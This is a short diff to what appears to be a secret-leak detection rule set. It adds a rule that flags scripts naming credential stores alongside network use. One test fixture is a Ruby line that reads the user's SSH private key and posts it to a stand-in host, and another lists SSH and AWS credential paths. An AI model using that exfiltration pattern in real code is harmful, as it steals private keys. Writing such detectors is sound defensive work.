@@ -51,6 +51,14 @@ RULES = (
         spares=("`ssh -i ~/.ssh/id_rsa $SERVER`", "`cat ~/.ssh/id_rsa.pub`"),
     ),
     _leak(
+        id="secrets.listed",
+        flags=(6,),
+        title="credential stores named in a script that uses the network",
+        why="No flow was traced between them, but this is what a stealer is made of.",
+        catches=({"a.rb": 'key = File.read("#{Dir.home}/.ssh/id_rsa")\nNet::HTTP.post(URI("https://x.test"), key)'},),
+        spares=({"a.py": 'SKIP = ["~/.ssh/id_rsa", "~/.aws/credentials"]'},),
+    ),
+    _leak(
         id="network.drop-host",
         flags=(3,),
         title="request to a paste site, a tunnel or a bare address",
